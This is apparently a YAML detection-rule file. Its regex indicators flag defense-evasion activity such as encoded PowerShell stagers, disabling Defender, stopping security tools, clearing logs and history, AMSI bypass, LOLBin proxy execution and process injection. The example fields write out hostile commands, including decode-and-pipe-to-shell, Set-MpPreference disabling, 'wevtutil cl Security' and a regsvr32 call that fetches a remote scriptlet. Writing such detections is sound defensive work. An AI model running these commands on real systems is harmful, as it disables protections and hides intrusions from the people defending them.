tactic: defense_evasion
indicators:
  - name: encoded_powershell
    says: ran PowerShell with an encoded command
    attack: T1027.010
    grade: medium
    example: powershell -enc ZABpAHIAIABDADoAXAAgAC0ARgBvAHIAYwBlAA==
    when:
      # Management tools spell these switches out. What their commands hold is decoded and inspected all the same.
      - {command: '\b(powershell|pwsh)\b.* [-/](e|ec|en|enc\w*) ([a-z0-9+/=]{12}|<decoded>)', unless_command: ' -noninteractive .*-encodedcommand '}
  - name: stager_switches
    says: ran PowerShell with the clipped switches of a stager
    attack: T1059.001
    grade: strong
    blatant: true
    example: powershell -nop -sta -w 1 -enc ZABpAHIAIABDADoAXAAgAC0ARgBvAHIAYwBlAA==
    when:
      - command: ['\b(powershell|pwsh)\b', ' -(nop|noni|sta)\b', ' -w(in)? (h\w*|1)\b']
  - name: decodes_payload
    says: decoded or unpacked data in its command line
    attack: T1140
    grade: medium
    example: powershell [Convert]::FromBase64String($a)
    when:
      - command: 'frombase64string|compression\.(gzip|deflate)stream| -bxor\b|\b(base(64|32) (-d|--decode)|xxd -r)\b.*> ?/(tmp|var/tmp|dev/shm)/'
  - name: decoding_tool
    says: decoded text with a command-line tool
    attack: T1140
    grade: weak
    example: base64 -d notes.b64
    when:
      - command: '\bbase(64|32) (-d|--decode)|\bxxd -r|openssl (enc -)?base64 -d'
  - name: runs_decoded_payload
    says: decoded data and ran it
    attack: T1140
    grade: strong
    example: sh -c "echo aWQ= | base64 -d | sh"
    when:
      - command: '\b(base64 (-d|--decode)|xxd -r)[^|]*\| ?(sudo )?((ba|da|z)?sh|python[0-9.]*|perl)\b'
      - line: ['frombase64string| -bxor\b', '\biex\b|invoke-expression|scriptblock\]::create']
  - name: certutil_codec
    says: encoded or decoded a file with certutil
    attack: T1140
    grade: strong
    example: certutil -decode a.txt a.exe
    when:
      - command: '\bcertutil\b.*[-/](decode|encode)(hex)?\b'
  - name: obfuscated_command
    says: had an obfuscated command line
    attack: T1027.010
    grade: strong
    example: cmd /c w^h^o^a^m^i
    when:
      - raw: '(\w\^){3}\w|(\w`){2}\w|(?i)(\[char\] ?\(?\w+\)? ?[+,] ?){3}|(\{\d+\}){3}.? ?-f|(''\w{1,4}''\+){3}|(%\w+:~-?\d+,\d+%.?){2}|\$(env:comspec|pshome|shellid)\[\d|\$\{IFS\}|(\w""){2}\w'
      - raw: '\xe2\x80\xae'
      # Shells within shells, deeper than they are read.
      - command: '(^| )<unread> '
  - name: defender_disabled
    says: turned off or blinded Microsoft Defender
    attack: T1685
    grade: strong
    blatant: true
    changes: true
    example: powershell Set-MpPreference -DisableRealtimeMonitoring $true
    when:
      - command: '(set|add)-mppreference.* -(disable\w+|exclusion\w+|drtm|dbm|dscrptsc|dbaf|\w+defaultaction)|\bmpcmdrun\b.*-removedefinitions|(disable-feature|(uninstall|disable)-windows\w*feature).*defender|msft_mppreference.*call (add|set)'
      - command: ['\breg (add|delete)|-item(property)?\b|schtasks.*/(disable|delete)', 'windows defender']
      - {registry: '/windows defender/(.*/)?(disable\w+|tamperprotection|exclusions/.+)$', unless_program: 'msmpeng|svchost|mpcmdrun|securityhealthservice|mssense|tiworker|services|omadmclient|mpdefendercoreservice'}
  - name: security_tool_stopped
    says: stopped or removed a security or logging tool
    attack: T1685
    grade: strong
    example: sc stop Sysmon64
    when:
      - command: '\b(net1? stop|sc (stop|delete|config|pause)|(stop|set|remove)-service|taskkill|stop-process|pskill|pssuspend|pkill|killall|systemctl (stop|disable|mask))\b[^|;&]*\b(sysmon\w*|windefend|msmpeng|sense|wdnissvc|eventlog|mpssvc|wscsvc|sophos\w*|mcafee\w*|symantec\w*|csfalcon\w*|falcon-sensor|carbonblack|cbdaemon|sentinel\w*|cylance\w*|auditd|wazuh\w*|osquery\w*)\b'
      - command: '\bfltmc unload|\bsysmon(64)? [-/]u\b|\bservice auditd stop|\bauditctl (-d$|-e ?0|-a (never,task|task,never))'
  - name: protection_lowered
    says: turned off a protection or a log that administrators also turn off
    attack: T1685
    grade: medium
    changes: true
    example: setenforce 0
    when:
      - command: '\b(systemctl (stop|disable|mask)|pkill|killall|service)\b[^|;&]*\b(r?syslog\w*|systemd-journald|apparmor|firewalld|ufw|iptables|nftables|fail2ban)\b( stop|$| [^srf])|\bsetenforce (0|permissive)|\baa-(disable|teardown|complain)|selinux=disabled|\bufw disable|\bauditctl -d |(randomize_va_space|ptrace_scope|kptr_restrict) ?= ?0'
      - {wrote: '^/etc/(audit/|r?syslog|systemd/journald\.conf|selinux/config|apparmor\.d/disable/)|^/proc/sys/kernel/(randomize_va_space|yama/)', program: '(ba|da|z)?sh|tee|sed'}
      - command: 'set-processmitigation.* -disable|\bmanage-bde\b.* -(off|protectors -disable)|(disable|suspend)-bitlocker|set-applockerpolicy|\bbcdedit\b.* [-/](set|deletevalue)\b|\bwmic\b.*\bproduct\b.*\buninstall\b|\bsecedit /configure|\bpowercfg\b.*(videoconlock|timeout-\w+ 0)|\bauditpol /restore|\bwevtutil (sl|set-log)\b.*/(ms|maxsize|ca):|\blimit-eventlog|set-smb(server|client)configuration.*(requiresecuritysignature \$?false|smb1protocol \$?true|insecureguest)|\bwusa\b.*/uninstall'
  - name: name_lookup_changed
    says: changed the hosts file or the proxy from a script
    attack: T1565.001
    grade: medium
    example: cmd /c echo 0.0.0.0 a.example >> C:\Windows\System32\drivers\etc\hosts
    when:
      - command: '(>|add-content|set-content|out-file|\btee\b).*(drivers| )/etc/hosts\b|\bnetsh winhttp set proxy|add-dnsclientnrptrule'
      - {wrote: '^/etc/hosts$', program: '(ba|da|z)?sh|tee|sed'}
  - name: amsi_or_etw_bypass
    says: tampered with script scanning or event tracing
    attack: T1685
    grade: strong
    blatant: true
    changes: true
    example: powershell [Ref].Assembly.GetType('System.Management.Automation.AmsiUtils')
    when:
      - command: 'amsi(utils|initfailed|scanbuffer|enable|/providers)|etwenabled|psetwlogprovider|cachedgrouppolicysettings|\blogman (stop|delete|update)\b.*(eventlog|sysmon|-ets)|(remove|set)-etwtraceprovider|__pslockdownpolicy'
      - {registry: '/(etwenabled|amsienable|enablescriptblocklogging|enablemodulelogging|enabletranscripting|processcreationincludecmdline_enabled)$', detail: '(^|x0*)0\)?$', unless_program: svchost}
  - name: logs_cleared
    says: cleared logs
    attack: T1685.005
    grade: strong
    blatant: true
    example: wevtutil cl Security
    when:
      - command: '\bwevtutil (cl|clear-log)\b|\b(clear|remove)-(eventlog|winevent)\b|cleareventlog|\bfsutil usn deletejournal|\bjournalctl .*--vacuum-(time|size)=?[01]\D|\b(rm|shred|truncate|unlink)\b[^|;]* /var/log/(auth|secure|syslog|messages|[wb]tmp|lastlog|audit|journal|\*)|(^|[^>])> ?/var/log/(auth|secure|syslog|messages|[wb]tmp|lastlog)|\b(del|remove-item)\b.*(\.evtx|/prefetch/|/logfiles/)|\bsed -i.* /var/log/(auth|secure|syslog|messages|audit)'
      - {wrote: '^/var/log/([wb]tmp|lastlog|auth\.log|secure|audit/audit\.log)$', program: '(ba|da|z)?sh|truncate|shred|dd|sed'}
  - name: logging_disabled
    says: turned off or redirected event logging
    attack: T1685.001
    grade: strong
    example: auditpol /clear /y
    when:
      - command: '\bauditpol\b.*(/clear|/remove|:disable)|\bwevtutil (sl|set-log)\b.*/(e(nabled)?:false|lfn|logfilename)|\bappcmd\b.*dontlog:true'
      - command: ['\breg (add|delete)|(new|set|remove)-item', '/control/minint|/services/eventlog|/winevt/channels|/wmi/autologger|scriptblocklogging|modulelogging|processcreationincludecmdline']
      - registry_key: '/control/minint$'
      - {registry: '/services/(eventlog|sysmon\w*|windefend)/start$', detail: '4\)?$'}
      - {registry: '/services/eventlog/(security|system)/file$', unless_program: 'tiworker|poqexec'}
  - name: history_cleared
    says: cleared or turned off shell history
    attack: T1070.003
    grade: strong
    changes: true
    example: sh -c "unset HISTFILE"
    when:
      - command: 'unset histfile|histfile=/dev/null|hist(file)?size=0|set \+o history|(\brm|\bshred|\btruncate|\bln -sf|>) [^|;]*\.(bash|zsh)_history|historysavestyle savenothing|(remove-item|\brm|\bdel)\b.*(historysavepath|consolehost_history)|addtohistoryhandler'
      - {wrote: '/\.(bash|zsh)_history$', program: 'truncate|shred|ln|dd|sed'}
  - name: session_history_cleared
    says: cleared its own session's history
    attack: T1070.003
    grade: medium
    example: powershell Clear-History
    when:
      - command: '(^|[ ;&])history -c|\bclear-history\b|clearmytracksbyprocess'
  - name: firewall_disabled
    says: turned off the firewall
    attack: T1686
    grade: strong
    example: netsh advfirewall set allprofiles state off
    when:
      - command: '\bnetsh\b.*firewall set .*(state off|opmode (mode=)?disable)|set-netfirewallprofile.*-enabled (false|0)|\breg add .*enablefirewall'
  - name: firewall_rule_added
    says: changed firewall rules
    attack: T1686
    grade: medium
    example: netsh advfirewall firewall add rule name=a dir=in action=allow
    when:
      - {command: '\bnetsh\b.*firewall (add|set|delete) (rule|allowedprogram|portopening)|(new|set|disable)-netfirewallrule|\biptables (-f|--flush)\b|\bnft flush', unless_command: 'program[= ]+.:/program files'}
  - name: security_setting_weakened
    says: weakened a security setting in the registry
    attack: T1112
    grade: strong
    example: reg add HKLM\SOFTWARE\Microsoft\Windows\CurrentVersion\Policies\System /v EnableLUA /d 0
    when:
      - command: ['\breg (add|delete)|(new|set)-itemproperty', 'enablelua|consentpromptbehavior|promptonsecuredesktop|localaccounttokenfilterpolicy|enablelinkedconnections|filteradministratortoken|disablerestrictedadmin|runasppl|lmcompatibilitylevel|ntlmminclientsec|restrictsendingntlm|nolmhash|vbawarnings|accessvbom|protectedview|smartscreen|hypervisorenforced|vulnerabledriverblocklist|allowinsecureguestauth|dsrmadminlogon|autoadminlogon|specialaccounts|disable(taskmgr|registrytools|cmd|changepassword|lockworkstation|notificationcenter)|/security center|/zonemap']
      - {registry: '/(enablelua|consentpromptbehavioradmin|localaccounttokenfilterpolicy|disablerestrictedadmin|lmcompatibilitylevel|ntlmminclientsec|restrictsendingntlmtraffic|vbawarnings|accessvbom|disable(taskmgr|registrytools|cmd))$', unless_program: 'svchost|services|lsass|tiworker|poqexec|dllhost|omadmclient'}
  - name: policy_changed_by_command
    says: changed a setting of Windows from the command line
    attack: T1112
    grade: medium
    example: reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Policies\Explorer /v NoRun /d 1
    when:
      - command: ['\breg (add|delete)|(new|set|remove)-itemproperty', '/policies/|currentcontrolset/|controlset001/|/software/(wow6432node/)?(microsoft|classes)/|[:/]software/microsoft/|/environment\b|/control panel/']
        unless_command: 'currentversion/(run|uninstall)'
  - name: registry_changed_by_command
    says: changed the registry from the command line
    attack: T1112
    grade: weak
    example: reg add HKCU\Software\Acme /v a /d 1
    when:
      - command: '\breg (add|delete|import|copy|load|restore)\b|(new|set)-itemproperty|\bregedit [-/]s\b|\bregini\b'
  - name: regsvr32_proxy
    says: ran a scriptlet or an odd file through regsvr32
    attack: T1218.010
    grade: strong
    blatant: true
    example: regsvr32 /s /u /i:http://example.test/a.sct scrobj.dll
    when:
      - command: '\bregsvr32\b.*(scrobj|/i:(http|ftp|//)|\.(sct|jpg|png|gif|txt|dat|tmp|bin)\b|/users/public/)'
  - name: mshta_proxy
    says: ran a script through mshta
    attack: T1218.005
    grade: strong
    blatant: true
    example: mshta javascript:close()
    when:
      - {command: '\bmshta\b.*(javascript|vbscript|about:|https?:| //|(/(users|programdata|te?mp|perflogs)/|%\w+%).*\.hta\b| [^/ ]+\.hta\b)', unless_command: 'program files'}
  - name: rundll32_proxy
    says: ran code through a rundll32 trick
    attack: T1218.011
    grade: strong
    example: rundll32 javascript:"\..\mshtml,RunHTMLApplication ";close()
    when:
      - command: '\brundll32\b.*(javascript:|vbscript:|runhtmlapplication|launchinfsection.*(/temp/|/users/|,1,)|registerocx|pcwutl.*launchapplication|zipfldr.*routethecall|(url\.dll|ieframe|shdocvw).*openurl|fileprotocolhandler (file|calc|.:)|shellexec_rundll|setupinfobjectinstallaction|installhinfsection.* 128|installscreensaver|krshowkeymgr|[, ]#-?\d+|\.(jpg|png|gif|txt|dat|bin|log|init) ?,| -sta \{| //\S+/)'
  - name: empty_proxy
    says: is a proxy program with nothing to run, as injectors start it
    attack: T1055
    grade: medium
    example: {command: rundll32, image: 'C:\Windows\System32\rundll32.exe'}
    when:
      - {line: '^(rundll32|regsvr32|regasm|regsvcs)$', raw: '.', program: 'rundll32|regsvr32|regasm|regsvcs'}
  - name: library_from_writable_folder
    says: ran a library from a folder that any user can write to
    attack: T1218.011
    grade: medium
    example: rundll32 C:\Users\ann\AppData\Local\Temp\a.dll,Start
    when:
      - command: '\b(rundll32|regsvr32|control)\b.*(/(te?mp|public|downloads|desktop|programdata|roaming)/|%te?mp%)\S*\.(dll|cpl|ocx)\b'
  - name: loose_library
    says: ran a library that is not part of Windows or an installed program
    attack: T1218
    grade: medium
    example: regsvr32 /s D:\Data\a.dll
    when:
      - {command: '\b(rundll32|regsvr32|regasm|regsvcs|installutil|odbcconf)\b.* [a-z]:/\S*\.(dll|ocx|cpl)\b|\b(regasm|regsvcs|installutil) [^/ ]+\.dll\b', unless_command: 'program files|progra~| .:/windows/(sys|installer|microsoft\.net|winsxs|assembly)\S*\.(dll|ocx|cpl)\b'}
      - command: '\bmsiexec\b.*[-/][yz] \S*\.dll'
  - name: indirect_command
    says: had a system program start another on its behalf
    attack: T1202
    grade: medium
    example: forfiles /p C:\ /m a.txt /c notepad
    when:
      - {command: '\bforfiles\b.*/c \S|\bconhost (\S*/)?(cmd|powershell|calc|notepad)\b|\bexplorer\b.*/root,\S*\.exe|\bssh\b.*-o ?(proxy|local)command=\S*(cmd|powershell)|\b(runexehelper|pcwrun|cdb|dxcap|tttracer|vsiisexelauncher|devtoolslauncher|openconsole|agentexecutor) -?\S.* .:/\S+\.exe\b|\bsettingsynchost\b.*-loadandrundiagscript|\bie4uinit\b.*-basesettings', unless_image: '^/'}
      - {under: wsl, command: '^run /mnt/', unless_image: '^/'}
  - name: signed_proxy_execution
    says: ran code through a signed system tool
    attack: T1218
    grade: strong
    example: cmstp /s a.inf
    when:
      - command: '\bcmstp\b.*(/s|/au|\.inf)|\bmavinject\w*\b.*injectrunning|\bodbcconf\b.*(regsvr|[-/]f )|\bmsxsl\b|\bwmic\b.*/format: ?\S*(http|\.xsl|//)|\bpcalua -a|\bsyncappvpublishingserver\S* .*;|\bpubprn\S* .*script:|register-cimprovider.*-path|\binfdefaultinstall\b|\bwuauclt\b.*updatedeploymentprovider .*(/users/|/temp/|/programdata/)|\bmsiexec\b.*( |[-/]i)https?://|(^|[ /])hh .*(-decompile|https?:)|workflow\.compiler\b|\bscriptrunner\b.*-appvscript|\bdiskshadow [-/]s\b|\bmsdt\b.*(it_browseforfile|pcwdiagnostic)|\bttdinject\b|\bwlrmdr\b.*-u |invoke-\w*remotefxvgpudisablement|\bgpscript /(logon|startup)|\bdnscmd\b.*serverlevelplugindll|\bcertoc\b.*-loaddll|\bforfiles\b.*/c \S*(calc|powershell|mshta)|\bverclsid\b.*/s /c \{.*/users/|\bextexport\b|\brasautou\b.*-d '
      - {under: conhost, runs: 'cmd|powershell'}
      - {command: '\b(installutil|regasm|regsvcs)\b.*(/logtoconsole=false|[-/]u\b|/temp/|/users/)', unless_command: 'program files'}
      - {command: '\bcontrol \S*/\S*\.cpl\b', unless_command: '/(system32|syswow64)/\w+\.cpl|program files'}
  - name: builds_code_on_the_spot
    says: built and ran a project file outside a development tool
    attack: T1127.001
    grade: medium
    example: {command: msbuild C:\Temp\a.xml, parent: cmd.exe}
    when:
      - {command: '\bmsbuild\b.*\.(xml|csproj|proj|txt)\b', parent: 'cmd|powershell|wmiprvse|[wc]script|mshta'}
      - {command: '\b(csc|vbc|jsc|ilasm)\b.*\.(cs|vb|js|il)\b', parent: 'cmd|powershell|[wc]script|mshta', unless_command: '\.cmdline'}
      - command: '\bhh \S*\.chm\b'
      - command: '\b(gcc|cc|clang|tcc)\b.* (-shared .*)?-o ?/(dev/shm|(var/)?tmp)/\.\w|\b(gcc|cc|clang)\b.* /dev/shm/'
  - name: renamed_system_tool
    says: is a system tool under another name
    attack: T1036.003
    grade: strong
    example: {command: update, original_name: PowerShell.EXE}
    when:
      - {renamed: 'cmd|powershell|[wc]script|mshta|rundll32|regsvr32|certutil|wmic|reg|bitsadmin|installutil|msbuild|psexec\.c|procdump|adfind|rclone|mimikatz|schtasks|net|whoami', unless_program: 'psexec(64)?|procdump(64a?)?'}
  - name: system_name_elsewhere
    says: has a system program's name but runs from another folder
    attack: T1036.005
    grade: strong
    example: {command: svchost, image: 'C:\Users\ann\svchost.exe'}
    when:
      - {program: 'svchost|lsass|lsm|csrss|smss|wininit|winlogon|services|spoolsv|taskhostw?|conhost|dllhost|rundll32|dwm', image: '^.:/', unless_image: '^.:/(windows|\$windows\.~bt/\w+/windows)/(system32|syswow64|winsxs)/'}
      - program: 'svhost|scvhost|svch0st|svchosts|lsasss|lssas|isass|csrs|explore|expl0rer'
      - {program: '\[?(kworker|kthreadd|ksoftirqd|kswapd).*', image: '^/.*/'}
      - {program: 'sshd|systemd(-\w+)?|crond?|rsyslogd|dbus-daemon|auditd', image: '^/((var/)?tmp|dev/shm|home/[^/]+/\.[^/]+)/[^/]+$'}
      - {command: '^\[(kworker|kthreadd|ksoftirqd|kswapd|migration|rcu_)|\bexec -a \[', image: '^/'}
  - name: misleading_extension
    says: has a name that hides that it is a program
    attack: T1036.007
    grade: strong
    example: {command: a, image: 'C:\Users\ann\invoice.pdf.exe'}
    when:
      - image: '\.(pdf|docx?|xlsx?|pptx?|jpe?g|png|txt|rtf) *\.(exe|scr|com|pif)$|^.:/.*\.(pdf|jpe?g|png|gif|txt|docx?)$'
      - command: '\.(pdf|docx?|xlsx?|jpe?g|png|rtf)\.(vbs|js|ps1|hta|bat)\b'
  - name: system_tool_copied
    says: copied a system program elsewhere
    attack: T1036.003
    grade: strong
    example: cmd /c copy C:\Windows\System32\cmd.exe C:\Temp\a.exe
    when:
      - command: '\b(x?copy|copy-item|cp|mklink)\b[^|;&]*(/(system32|syswow64|v1\.0)/(cmd|powershell|[wc]script|rundll32|regsvr32|certutil|mshta|bitsadmin|wmic)\b|env:comspec| (/usr)?/bin/(ba|da)?sh /((var/)?tmp|dev/shm|home)/[^/ ]+( |$))'
  - name: alternate_data_stream
    says: hid data in an alternate data stream
    attack: T1564.004
    grade: strong
    example: cmd /c type a.exe > b.txt:a.exe
    when:
      - {command: '\.\w{3}:\w+\.(exe|dll|ps1|vbs|js|bat|txt|cab|reg)\b|\.(txt|log|jpg):\w+( |$)|(add|set)-content.* -stream |::\$index_allocation', unless_command: 'zone\.identifier|^(grep|rg|code|vim?)\b'}
  - name: mark_of_the_web_removed
    says: removed or evaded the mark of the web
    attack: T1553.005
    grade: medium
    example: powershell Unblock-File a.ps1
    when:
      - command: 'unblock-file|remove-item.*zone\.identifier|mount-diskimage.*\.iso'
  - name: files_hidden
    says: hid files or made them immutable
    attack: T1564.001
    grade: medium
    example: attrib +h +s a.exe
    when:
      - {command: '\battrib\b.* \+[hs]\b|\bchattr [-+]i|\.attributes ?\+?= ?.*hidden|\bmount\b.*(--bind|-o bind|-b) \S+ /proc/\d', unless_command: 'desktop\.ini'}
  - name: permissions_changed
    says: took ownership of files or opened them to everyone
    attack: T1222
    grade: medium
    example: icacls C:\data /grant Everyone:F
    when:
      - command: '\btakeown /f|\bi?cacls\b.*/(grant|deny|g|p)\S* (everyone|\*s-1-1-0)|\bchmod (-r )?0?(777|666|[ao]\+r?w) /(etc|usr|root|bin)\b|\bi?cacls\b.*(/deny|/setowner|/windows/system32.* /(grant|[egp]\b|reset|inheritance|remove|setintegritylevel))|\bset-acl\b|\bfsutil behavior set symlinkevaluation|\bsc sdset'
  - name: made_executable_in_temp
    says: made a file in a temporary folder executable
    attack: T1222.002
    grade: medium
    example: chmod +x /tmp/a
    when:
      - command: '\bchmod ([ua]?\+x|0?7[1357][1357]) /(tmp|var/tmp|dev/shm)/'
  - name: timestamps_forged
    says: forged a file's timestamps
    attack: T1070.006
    grade: strong
    example: touch -r /bin/ls a
    when:
      - command: '\.(creationtime|lastwritetime|lastaccesstime)(utc)? ?= ?[^=]|::set(creation|lastwrite)time|\btouch (-[acm]+ )*(-[acm]*r|--reference)[ =]/(usr/)?(s?bin|etc|lib)/|timestomp'
  - name: time_set
    says: set a file's time, or the clock, by hand
    attack: T1070.006
    grade: medium
    example: touch -t 200001010000 a
    when:
      - command: '\btouch (-[acm]+ )*-[acm]*t \d|\bset-date\b'
  - name: deletes_itself
    says: waited and then deleted a program
    attack: T1070.004
    grade: medium
    example: cmd /c ping -n 3 127.0.0.1 & del a.exe
    when:
      - line: '\b(ping|timeout|choice)\b[^&;]*[&;]+ ?del\b'
      - command: '\bshred -\w*[uz]'
  - name: deletes_by_command
    says: deleted files from the command line
    attack: T1070.004
    grade: weak
    example: cmd /c del /f /q a.txt
    when:
      - command: '\b(del|erase) /[fqs]|\b(rmdir|rd) /s|remove-item .*-(force|recurse)'
  - name: root_certificate_added
    says: added a trusted root certificate
    attack: T1553.004
    grade: medium
    example: certutil -addstore root a.cer
    when:
      - command: '\bcertutil\b.*-addstore.* root\b|(import-certificate|move-item).*/root\b|\bcertmgr\b.*/add\b.* root\b'
      - {wrote: '^/(usr/local/share/ca-certificates|etc/pki/ca-trust/source/anchors)/.', program: '(ba|da|z)?sh|cp|mv|tee|openssl|curl|wget'}
  - name: file_padded
    says: padded a file to change its hash
    attack: T1027.001
    grade: medium
    example: sh -c "dd if=/dev/zero bs=1 count=1 >> a"
    when:
      - command: '\bdd .*if=/dev/(zero|u?random) .*bs=1 .*>>'
  - name: sandbox_check
    says: checked whether it runs in a virtual machine
    attack: T1497.001
    grade: medium
    example: wmic path MSAcpi_ThermalZoneTemperature get CurrentTemperature
    when:
      - command: 'msacpi_thermalzonetemperature|(findstr|grep|select-string|-like|-match|contains).*\b(vmware|virtualbox|vbox|qemu)\b'
  - name: hidden_machine
    says: made a virtual machine, or drove a browser without a window
    attack: T1564.006
    grade: medium
    example: VBoxManage createvm --name a --register
    when:
      - {command: '\bvboxmanage (createvm|startvm .*headless)|\bnew-vm\b|\b(chrome|msedge|brave)\b.* --headless.* (--dump-dom|https?:)', unless_image: '^/'}
  - name: raw_disk_read
    says: opened a disk directly, past the permissions of its files
    attack: T1006
    grade: medium
    example: powershell New-Object IO.FileStream \\.\PhysicalDrive0
    when:
      - command: '(filestream|file\]::open\w*).*//\./([a-z]:|physicaldrive)|\bdebugfs\b.* /dev/(sd|vd|nvme|xvd)'
  - name: remote_thread
    says: started a thread in another process
    attack: T1055
    grade: medium
    example: {injected: 'C:\Windows\notepad.exe', detail: thread}
    when:
      - {injected: '', detail: 'thread|memory', unless_program: 'csrss|wininit|winlogon|services|svchost|dwm|msmpeng|vmtoolsd|werfault|wmiprvse|system|gdb|lldb.*|strace|devenv|msvsmon', unless_injected: 'csrss\.exe$'}
  - name: injected_code
    says: ran code in another process from memory that no file backs
    attack: T1055
    grade: strong
    example: {injected: 'C:\Windows\notepad.exe', detail: thread unbacked}
    when:
      - {injected: '.', detail: unbacked, unless_program: 'csrss|wininit|winlogon|services|svchost|dwm|msmpeng|vmtoolsd|werfault|wmiprvse|system', unless_injected: 'csrss\.exe$', unless_image: '^.:/program files'}
      - {injected: '', program: 'powershell|rundll32|regsvr32|mshta|[wc]script|winword|excel|mavinject\w*|wuauclt', detail: thread, unless_injected: 'csrss\.exe$'}
  - name: image_replaced
    says: had its image replaced after it started
    attack: T1055.012
    grade: weak
    example: {injected: a.exe, detail: image replaced}
    when:
      - {injected: '', detail: replaced, unless_image: '^.:/program files|/wbem/|/microsoft/(edge|teams|onedrive)'}
  - name: unbacked_process_access
    says: opened another process for writing from memory that no file backs
    attack: T1055
    grade: weak
    example: {accessed: 'C:\Windows\notepad.exe', detail: 0x1fffff unbacked}
    when:
      - {accessed: '.', detail: '^0x(1f[0-9a-f]fff|\w*[23][8a]) unbacked'}
  - name: unsigned_library_in_system_program
    says: loaded an unsigned library from a writable folder into a system program
    attack: T1574.001
    grade: medium
    example: {module: 'C:\Users\Public\a.dll', detail: unsigned, image: 'C:\Windows\System32\notepad.exe'}
    when:
      - {module: '^.:/(users|programdata|windows/(temp|tasks))/', detail: unsigned, image: '^.:/windows/(system32|syswow64)/', unless_program: 'msiexec|powershell|wsmprovhost|sdiagnhost|cleanmgr', unless_module: '/assembly/'}
  - name: runs_from_memory
    says: made a file that exists only in memory
    attack: T1620
    grade: weak
    example: {api: memfd_create}
    when:
      - api: '^memfd_create$'
